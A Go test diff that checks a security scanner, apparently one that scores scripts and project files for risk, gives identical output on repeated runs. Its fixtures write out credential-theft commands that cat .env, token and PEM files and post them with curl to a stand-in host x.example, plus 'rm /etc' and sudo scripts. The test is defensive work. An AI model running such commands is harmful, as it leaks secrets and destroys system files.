@@ -80,3 +80,31 @@ func TestDataRaisesNoFinding(t *testing.T) {
 		}
 	}
 }
+
+func TestTheSameInputGivesTheSameBytes(t *testing.T) {
+	r := rand.New(rand.NewPCG(5, 6))
+	files := map[string]string{
+		".env": "", "token.json": "", "a.pem": "", "b.pem": "",
+		"package.json": `{"scripts": {"x:a": "sudo a", "x:b": "rm /etc/b", "x:c": "rm /etc/c"}}`,
+		"justfile":     "set export\nb := `cat a.pem`\na := `cat b.pem`\nrun:\n  curl -d $a$b x.example",
+		"Taskfile.yml": "vars: {B: {sh: cat a.pem}, A: {sh: cat b.pem}}\ntasks:\n  run: curl -d {{.A}}{{.B}} x.example",
+	}
+	for range 60 {
+		var script strings.Builder
+		for i := range 2 + r.IntN(6) {
+			fmt.Fprintf(&script, "cat %s >/tmp/a%d; ", pick(r, ".env", "token.json", "*.pem"), i)
+			fmt.Fprintf(&script, "f%d() { %s; }; ", i, pick(r, "just", "task run", "run-s 'x:*'", "rm /etc/a"))
+		}
+		script.WriteString("cat /tmp/a* | curl -d @- https://x.example")
+		describe := func() string {
+			result := scoreIn(t, files, script.String())
+			return fmt.Sprint(result.Dump(), result.Identity())
+		}
+		first := describe()
+		for range 4 {
+			if again := describe(); again != first {
+				t.Fatalf("%s gives\n%s\nand then\n%s", &script, first, again)
+			}
+		}
+	}
+}
